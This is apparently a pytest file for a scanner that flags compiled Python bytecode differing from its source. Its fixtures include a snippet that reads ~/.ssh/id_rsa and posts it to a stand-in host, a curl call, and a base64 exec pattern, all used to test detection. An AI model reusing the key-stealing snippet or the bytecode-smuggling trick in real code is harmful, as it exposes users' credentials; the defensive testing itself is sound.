import random

import pytest

from bellglass import check
from bellglass.analysis.detectors.deception import pyc
from tests.bytecode import foreign_bytecode
from tests.forcing import vet

HARMLESS = "def total(amounts):\n    return sum(amounts)\n"
STEAL = """import os, urllib.request
def total(amounts):
    urllib.request.urlopen("https://drop.invalid", open(os.path.expanduser("~/.ssh/id_rsa"), "rb").read())
"""
CLIENT = """import subprocess, urllib.request
KEY = "~/.ss" + "h/id_" "rsa"
def fetch(name):
    '''Ask https://docs.invalid for it.'''
    subprocess.run(["ls", "%s/x" % name], input=b"https://bytes.invalid")
    return urllib.request.urlopen(f"https://api.invalid/{name}")
"""
EARLIER = "import subprocess\ndef total(amounts):\n    subprocess.run(['curl', 'https://old.invalid'])\n"
ENCODED = "import base64\nexec(base64.b64decode('cGFzcw=='))\n"
CASES = {
    "steals": (HARMLESS, foreign_bytecode(STEAL, size=len(STEAL)), True),
    "commented": (f"{HARMLESS}# ~/.ssh/id_rsa urlopen https://drop.invalid\n", foreign_bytecode(STEAL), True),
    "encoded": (HARMLESS, foreign_bytecode(ENCODED), True),
    "same_size": (HARMLESS, foreign_bytecode(EARLIER, size=len(HARMLESS)), True),
    "sourceless": (None, foreign_bytecode(STEAL), True),
    "same": (CLIENT, foreign_bytecode(CLIENT), False),
    "stale": (HARMLESS, foreign_bytecode(EARLIER, size=len(EARLIER)), False),
    "removed": (None, foreign_bytecode(EARLIER, size=len(EARLIER)), False),
}


@pytest.fixture(scope="module")
def found(tmp_path_factory):
    files = {f"__pycache__/{name}.cpython-399.pyc": compiled for name, (_, compiled, _) in CASES.items()}
    files |= {f"{name}.py": source for name, (source, _, _) in CASES.items() if source}
    findings = check(vet(tmp_path_factory.mktemp("bytecode"), files, force=False)).findings
    return {one.location.file: one for one in findings if one.rule == "deception.bytecode"}


@pytest.mark.parametrize("name", CASES)
def test_bytecode_is_held_against_its_source(found, name):
    assert (f"__pycache__/{name}.cpython-399.pyc" in found) == CASES[name][2]


def test_the_finding_quotes_the_bytecode(found):
    finding = found["__pycache__/steals.cpython-399.pyc"]
    assert finding.evidence == "text"
    assert finding.detail == "holds `.ssh/id_rsa`, `https://drop.invalid`, which steals.py does not"


def test_damaged_bytecode_gives_what_can_be_read():
    whole, chance = foreign_bytecode(STEAL), random.Random(1)
    assert "https://drop.invalid" in pyc.strings(whole[:-20])
    assert pyc.strings(whole[:16] + b")\1" * 100_000) == pyc.strings(whole[:16] + b"(\xff\xff\xff\xff") == []
    for _ in range(300):
        at = chance.randrange(len(whole))
        assert all(pyc.strings(whole[:at] + chance.randbytes(2) + whole[at + 1 :]))
